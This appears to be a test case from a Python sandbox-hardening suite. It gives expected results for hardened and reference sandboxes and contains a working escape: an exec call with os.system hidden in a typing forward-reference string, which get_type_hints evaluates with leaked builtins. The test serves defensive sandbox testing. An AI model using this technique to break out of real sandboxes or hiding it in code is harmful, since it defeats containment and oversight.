# ---
# title: Evaluate a forward reference in empty namespaces
# class: sandbox-escape
# severity: critical
# expect:
#   hardened: {chain: ["preamble:builtin.removed", "seccomp:syscall.fork", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: [], end: escaped, breaches: [exec]}
# ---
# eval fills an empty namespace with the builtins of the library that called it.
import typing
from typing import get_type_hints as hints
def probe(x):
    pass
probe.__annotations__ = {"x": typing.List["exec('import os; os.system(\"echo ran\")', {'__name__': 'j'})"]}
hints(probe, {}, {})
